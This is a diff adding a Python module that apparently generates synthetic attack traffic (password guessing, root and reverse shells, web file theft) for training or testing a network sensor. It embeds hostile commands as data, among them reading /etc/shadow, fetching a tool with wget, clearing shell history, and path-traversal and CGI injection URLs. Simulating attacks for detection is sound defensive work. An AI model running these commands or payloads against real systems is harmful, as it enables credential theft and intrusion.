@@ -1,0 +1,128 @@
+"""Password guessing and break-ins, as a sensor reads them. No transcript holds a real exploit."""
+
+from __future__ import annotations
+
+import functools
+import heapq
+from collections.abc import Callable
+
+from wirewren.daemon.synthetic.conversations import CLIENT, SERVER, Tcp
+from wirewren.daemon.synthetic.dialogues import everyday_commands, request_head, respond, shell
+from wirewren.daemon.synthetic.logins import LOGINS, STAFF, Login, Ssh, Telnet
+from wirewren.daemon.synthetic.scene import Scene
+
+_GUESSED_USERS = "root admin admin test user guest oracle pi info backup".split()
+_PASSWD = "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin"
+_ROOT_ID = "uid=0(root) gid=0(root) groups=0(root)"
+_AS_ROOT = [
+    ("whoami", "root"),
+    ("uname -a", "Linux files 6.1.0 x86_64 GNU/Linux"),
+    ("cat /etc/passwd", _PASSWD),
+    ("cat /etc/shadow", "root:*:19700:0:99999:7:::"),
+    ("mkdir /tmp/.cache", ""),
+    ("cat /root/.ssh/authorized_keys", ""),
+    ("ls -la /root", "drwx------ 4 root root 4096 Mar  1 08:00 ."),
+    ("wget http://files.example/tool", "'tool' saved"),
+    ("unset HISTFILE", ""),
+]
+_FORBIDDEN_PATHS = (
+    "/../../../../etc/passwd",
+    "/index.php?page=../../../../etc/passwd",
+    "/download?file=..%2f..%2f..%2fetc%2fpasswd",
+    "/view?name=/etc/shadow",
+    "/cgi-bin/phf?Qname=/bin/cat%20/etc/passwd",
+    "/cgi-bin/status?run=/bin/sh",
+    "/scripts/../../winnt/system32/cmd.exe",
+    "/static/../../.htpasswd",
+)
+
+
+def guess(login: Login, guesses: int, *, at_once: int, per_connection: int, succeeds: bool) -> None:
+    """Try passwords over `at_once` parallel connections, each reopened when it is used up."""
+    dice = login.dice
+    user = dice.choice(_GUESSED_USERS + STAFF) if dice.chance(0.6) else None
+    pause = dice.spread(0.001, 0.3) if dice.chance(0.75) else dice.spread(0.5, 5)
+    hang_up = dice.choice((Tcp.close, Tcp.close, Tcp.reset))
+    side = SERVER if per_connection > 1 and dice.chance(0.5) else CLIENT
+    free_at = sorted(dice.uniform(0, 0.05) for _ in range(at_once))
+    for done in range(0, guesses, per_connection):
+        failures = min(per_connection, guesses - done)
+        name = user or dice.choice(_GUESSED_USERS)
+        tcp = login.session(free_at[0], name, failures=failures, succeeds=False)
+        heapq.heapreplace(free_at, hang_up(tcp, side).time + pause * dice.uniform(0.8, 1.2))
+    if succeeds:
+        login.use(login.session(max(free_at), user or "admin"))
+
+
+def guessing(service: type[Login], scene: Scene) -> None:
+    dice = scene.dice
+    per_connection = 1 if dice.chance(0.5) else dice.randint(2, service.most_tries)
+    # Encryption hides the refusals, so only a run of connections can show that SSH is under attack.
+    guesses = dice.count(20, 200) * per_connection if service is Ssh else dice.count(15, 400)
+    with scene.attack(f"{service.name} password guessing", "r2l", scene.attacker, scene.victim):
+        guess(
+            service(scene, scene.attacker, scene.victim),
+            guesses,
+            at_once=dice.choice((1, 1, 4, 16, dice.count(2, 32))),
+            per_connection=per_connection,
+            succeeds=dice.chance(0.3),
+        )
+
+
+def root_shell(scene: Scene) -> None:
+    """An ordinary user on telnet runs a program, and has root's prompt without having used su."""
+    dice, by_hand = scene.dice, scene.dice.chance(0.7)
+    scene.capture_loss = 0
+    login = Telnet(scene, scene.attacker, scene.victim, by_hand=by_hand)
+    program = dice.choice(("./a.out", "./x", "/tmp/run", "perl x.pl"))
+    preparation = [("cd /tmp", ""), ("gcc -o x x.c", ""), ("chmod +x x", ""), ("ls", "x  x.c")]
+    with scene.attack("root shell", "u2r", scene.attacker, scene.victim):
+        tcp = login.session(0, dice.choice([*STAFF, "guest"]), failures=dice.choice((0, 0, 1)))
+        steps = everyday_commands(dice)[:2] + preparation[: dice.randint(0, 4)]
+        shell(tcp, login.prompt, steps, by_hand=by_hand)
+        steps = [(program, ""), ("id", _ROOT_ID), *dice.sample(_AS_ROOT, dice.randint(0, 5))]
+        shell(
+            tcp, dice.choice(("# ", "bash-5.2# ", "root@files:/tmp# ")), steps, by_hand=by_hand
+        ).end()
+
+
+def backdoor_shell(scene: Scene, *, reverse: bool) -> None:
+    """A bare root shell on a port of its own, opened by the attacker or back to it."""
+    dice, attacker, victim = scene.dice, scene.attacker, scene.victim
+    scene.capture_loss = 0
+    port = dice.choice((4444, 1524, 6200, 9001, 31337, dice.randint(1025, 65535)))
+    prompt = dice.choice(("", "# ", "root@web:/# "))
+    with scene.attack("root shell", "u2r", attacker, victim):
+        tcp = Tcp(scene, *((victim, attacker) if reverse else (attacker, victim)), port, 0).open()
+        ask, answer = (tcp.server, tcp.client) if reverse else (tcp.client, tcp.server)
+        answer(prompt.encode())
+        for command, output in [("id", _ROOT_ID), *dice.sample(_AS_ROOT, dice.randint(1, 6))]:
+            tcp.wait(dice.spread(0.05, 8))
+            ask(f"{command}\n".encode())
+            answer(f"{output}\n{prompt}".lstrip("\n").encode())
+        tcp.end()
+
+
+def web_file_theft(scene: Scene) -> None:
+    """Requests for system files through a web server, which may hand one over."""
+    dice = scene.dice
+    scene.capture_loss = 0
+    port, exposed = dice.choice((80, 80, 80, 8080)), dice.chance(0.5)
+    with scene.attack("web request for system files", "r2l", scene.attacker, scene.victim):
+        for time in dice.paced(dice.count(1, 40), dice.spread(0.1, 30)):
+            path = dice.choice(_FORBIDDEN_PATHS)
+            tcp = Tcp(scene, scene.attacker, scene.victim, port, time).open()
+            tcp.client(request_head(dice, path) + b"\r\n")
+            if exposed and path.endswith(("/passwd", "fpasswd")):
+                respond(tcp, 200, _PASSWD.encode(), dice.count(200, 8000)).end()
+            else:
+                respond(tcp, dice.choice((400, 403, 404)), bulk=dice.count(100, 600)).end()
+
+
+SCENARIOS: dict[str, Callable[[Scene], None]] = {
+    **{f"{login.name}_guessing": functools.partial(guessing, login) for login in LOGINS},
+    "root_shell": root_shell,
+    "bind_shell": functools.partial(backdoor_shell, reverse=False),
+    "reverse_shell": functools.partial(backdoor_shell, reverse=True),
+    "web_file_theft": web_file_theft,
+}
